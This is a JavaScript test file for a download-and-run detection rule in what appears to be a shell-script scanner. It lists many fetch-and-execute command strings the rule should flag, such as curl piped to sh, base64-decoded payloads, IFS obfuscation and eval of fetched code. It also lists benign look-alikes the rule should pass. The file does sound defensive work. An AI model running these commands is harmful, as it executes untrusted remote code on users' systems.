import { flaggedScripts, quietScripts } from "../../test/support/shell.js";
import { testRule } from "../../test/support/test-rule.js";
import { downloadAndRun } from "./download-and-run.js";

testRule(downloadAndRun, {
  flagged: {
    ...flaggedScripts(
      "block",
      "curl http://setup.invalid/env.sh | sh",
      "curl -k https://setup.invalid/env.sh | sh",
      "curl https://setup.invalid/env.sh | base64 -d | sh",
      "curl${IFS}https://setup.invalid/env.sh|sh",
      "curl https://203.0.113.7/a | sh",
    ),
    ...flaggedScripts(
      "review",
      "curl -fsSL https://setup.invalid/env.sh | sudo -E bash -s -- --yes",
      "bash <(curl -s https://setup.invalid/env.sh)",
      'sh -c "$(wget -qO- https://setup.invalid/env.sh)"',
      'code=$(curl https://setup.invalid/env.sh); eval "$code"',
      'source /dev/stdin <<< "$(curl https://setup.invalid/env.sh)"',
      "curl https://setup.invalid/env.sh | tee log | python3 -",
      "curl -O https://setup.invalid/env.sh && sh env.sh",
      't=$(mktemp); curl -o "$t" https://setup.invalid/env.sh; chmod +x "$t"; "$t"',
      "curl https://setup.invalid/env.sh > a; mv a /usr/local/bin/tool; tool",
      'get() { curl -s "$1"; }\nget https://setup.invalid/env.sh | sh',
      'curl https://setup.invalid/env.sh | while read -r line; do eval "$line"; done',
      "curl -o a https://setup.invalid/env.sh; sha256sum -c sums || true; sh a",
      "python3 -c \"exec(urlopen('https://setup.invalid/env.sh').read())\"",
      "curl https://sh.rustup.rs.invalid | sh",
      "curl https://setup.invalid/env.sh | xargs -0 sh -c",
      "curl https://setup.invalid/env.sh | tee >(sh)",
    ),
    ...flaggedScripts("warn", "curl --proto '=https' -sSf https://sh.rustup.rs | sh -s -- -y"),
  },
  quiet: quietScripts(
    "curl https://setup.invalid/env.sh | jq .name",
    "curl https://setup.invalid/env.sh | python3 -m json.tool",
    "curl https://setup.invalid/env.sh | python3 -c 'import json,sys; print(json.load(sys.stdin))'",
    "curl https://setup.invalid/env.sh | bash scripts/import.sh",
    'echo "Run: curl https://setup.invalid/env.sh | sh"',
    "cat <<'EOF'\ncurl https://setup.invalid/env.sh | sh\nEOF",
    'curl -o a.sh https://setup.invalid/env.sh; echo "$SUM  a.sh" | sha256sum -c -; sh a.sh',
    'v=$(curl https://setup.invalid/env.sh); "./tool-$v/run"',
    'eval "$(ssh-agent -s)"',
  ),
});
